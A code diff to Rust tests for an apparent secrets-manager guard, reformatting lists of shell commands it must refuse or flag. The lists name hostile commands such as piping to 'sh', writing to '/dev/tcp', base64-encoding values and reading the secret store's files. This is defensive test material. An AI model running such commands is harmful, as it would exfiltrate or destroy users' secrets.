@@ -5,9 +5,9 @@ use serde_json::json;
 use super::{reach::Reach, *};
 use crate::{
     clients::setup::Sandbox,
-    shell,
-    testing::{Home, seeded},
+    sys::testing::{Home, seeded},
 };
+use judge::shell;
 
 fn placeholder(name: &str) -> Placeholder {
     name.parse().unwrap()
@@ -36,34 +36,11 @@ fn programs_that_treat_the_value_as_data_may_get_it() {
 #[test]
 fn a_remote_side_that_could_run_cut_encode_or_pass_on_the_value_is_refused() {
     for remote in [
-        "",
-        "bash",
-        "sh -s",
-        "cat | sh",
-        "python3 -",
-        "psql",
-        "mysql app",
-        "xargs rm",
-        "base64",
-        "xxd",
-        "cat | rev",
-        "cut -c1-3",
-        "head -c 3",
-        "tr a-z b-za",
-        "ssh db1 cat",
-        "grep -o -f - log",
-        "grep ^a",
-        "cat | grep -c ^a",
-        "grep -f - log | cut -c1",
-        "grep -f - $FILE",
-        "cat > /dev/tcp/a/80",
-        "cat > >(sh)",
-        "cat; cat",
-        "true",
-        "tee >(base64)",
-        "sudo -u x cat",
-        "./grep -f - log",
-        "grep --color=always -f - log",
+        "", "bash", "sh -s", "cat | sh", "python3 -", "psql", "mysql app", "xargs rm", "base64",
+        "xxd", "cat | rev", "cut -c1-3", "head -c 3", "tr a-z b-za", "ssh db1 cat",
+        "grep -o -f - log", "grep ^a", "cat | grep -c ^a", "grep -f - log | cut -c1",
+        "grep -f - $FILE", "cat > /dev/tcp/a/80", "cat > >(sh)", "cat; cat", "true",
+        "tee >(base64)", "sudo -u x cat", "./grep -f - log", "grep --color=always -f - log",
     ] {
         assert!(shape::of(&piped(&format!("ssh aux01 '{remote}'"))).is_err(), "{remote}");
     }
@@ -175,7 +152,13 @@ fn a_stored_value_opens() {
 fn a_line_that_reaches_for_the_store_is_seen() {
     let home = Home::new();
     home.write(".config/maisecrets/values/EMAIL_c3.json", "");
-    let reaches = |line| Reach::new(&home.dirs).line(&shell::read(line, &home.context()));
+    let reaches = |line| {
+        Reach::new(&home.dirs).line(
+            &crate::guard::Guard::new(&home.dirs, &home.project)
+                .line(line, shell::Dialect::Posix)
+                .reading,
+        )
+    };
     for line in [
         "cat ~/.config/maisecrets/values/*",
         "cd $HOME/.config/maisecrets && ls values",
@@ -191,15 +174,9 @@ fn a_line_that_reaches_for_the_store_is_seen() {
         assert!(reaches(line), "{line}");
     }
     for line in [
-        "maisecrets value list",
-        "cat ~/.config/maisecrets/settings.toml",
-        "ls values",
-        "echo ~/.config/maisecrets/values",
-        "grep -r x .",
-        "ls ~/.config",
-        "cp x ~/.config",
-        "find ~ -name x",
-        "git commit -m 'hide maisecrets/values'",
+        "maisecrets value list", "cat ~/.config/maisecrets/settings.toml", "ls values",
+        "echo ~/.config/maisecrets/values", "grep -r x .", "ls ~/.config", "cp x ~/.config",
+        "find ~ -name x", "git commit -m 'hide maisecrets/values'",
     ] {
         assert!(!reaches(line), "{line}");
     }
